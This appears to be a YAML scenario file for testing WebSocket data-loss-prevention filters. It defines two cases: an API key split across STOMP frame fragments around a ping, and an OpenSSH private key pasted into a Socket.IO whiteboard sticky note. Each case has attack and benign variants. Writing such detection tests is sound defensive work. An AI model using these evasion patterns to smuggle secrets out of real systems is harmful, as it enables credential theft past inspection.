version: 1
category: websocket_dlp
scenarios:
  - id: h-stomp-frame-split-around-ping
    why: A STOMP message holding a model key is cut into two fragments, with a ping between them.
    severity: high
    owasp: ASI02
    technique: T1071.001
    transport: websocket
    toward: server
    canary: "{{openai_key}}"
    evasion: data
    steps:
      - socket: wss://broker.{{host}}/stomp
        send:
          - "CONNECT\naccept-version:1.2\nhost:/\n\n\0"
          - {opcode: text, fin: false, payload: "SEND\ndestination:/topic/{{topic}}\n\nbatch={{value|evade|first_half}}"}
          - {opcode: ping, fin: true, payload: hb}
          - {opcode: continuation, fin: true, payload: "{{value|evade|second_half}}\0"}
        receive:
          - "CONNECTED\nversion:1.2\n\n\0"
    slots: {topic: [kiln.firings, press.counts, dyehouse.lots]}
    attack: {value: "{{openai_key}}"}
    benign: {value: ["{{sha256}}", "lot-{{uuid}}"]}
  - id: h-whiteboard-sticky-holds-private-key
    why: Among cursor moves on a shared whiteboard, one Socket.IO event pastes a private key onto a sticky note.
    severity: critical
    owasp: ASI02
    technique: T1552.004
    transport: websocket
    toward: server
    canary: "{{key_body}}"
    evasion: data
    steps:
      - socket: wss://board.{{host}}/socket.io/?EIO=4&transport=websocket
        headers: {Origin: "https://board.{{host}}"}
        send:
          - "40"
          - '42["join",{"room":"{{uuid}}"}]'
          - '42["cursor",{"x":412,"y":96}]'
          - '42["shape:add",{"kind":"sticky","colour":"{{colour}}","text":"{{note|evade|json}}"}]'
          - '42["cursor",{"x":530,"y":140}]'
        receive:
          - '42["ack",{"rev":58}]'
    slots: {colour: [yellow, mint, coral]}
    attack: {note: "bastion\n-----BEGIN OPENSSH PRIVATE KEY-----\n{{key_body}}\n-----END OPENSSH PRIVATE KEY-----"}
    benign:
      note:
        - "bastion\nOpenSSH host key fingerprint, sha256 {{sha256}}\nThe private key stays on the box."
        - "bastion\nRotate the OpenSSH private key on Monday. Playbook is at commit {{commit}}."
